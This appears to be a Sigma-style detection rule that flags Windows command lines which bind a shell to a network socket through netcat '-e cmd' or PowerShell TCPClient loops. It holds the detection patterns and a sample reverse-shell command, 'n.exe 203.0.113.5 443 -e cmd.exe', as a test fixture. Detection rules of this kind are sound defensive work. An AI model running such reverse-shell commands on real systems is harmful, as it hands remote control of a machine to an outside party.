title: Shell connected to a network socket
id: '52137fc6-d989-443a-b00b-15859a373164'
status: experimental
description: The arguments are those of netcat or a PowerShell socket loop that hands a shell to a remote party.
author: Probative
tags:
  - attack.execution
  - attack.command-and-control
  - attack.t1059
  - attack.t1095
logsource:
  product: windows
  category: process_creation
detection:
  netcat:
    CommandLine|contains:
      - ' -e cmd'
      - ' -e powershell'
      - ' -e c:\windows\system32\cmd'
      - ' --exec cmd'
  socket:
    CommandLine|contains|all:
      - Sockets.TCPClient
      - GetStream
    CommandLine|re|i: '\b(iex|invoke-expression)\b'
  condition: netcat or socket
falsepositives:
  - An authorised penetration test
level: high
narrative: '{User} ran a command that ties a shell to the network: {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: n.exe 203.0.113.5 443 -e cmd.exe
      Image: 'C:\Windows\System32\n.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: powershell (New-Object Net.Sockets.TCPClient).Connect('fs1',445)
      Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
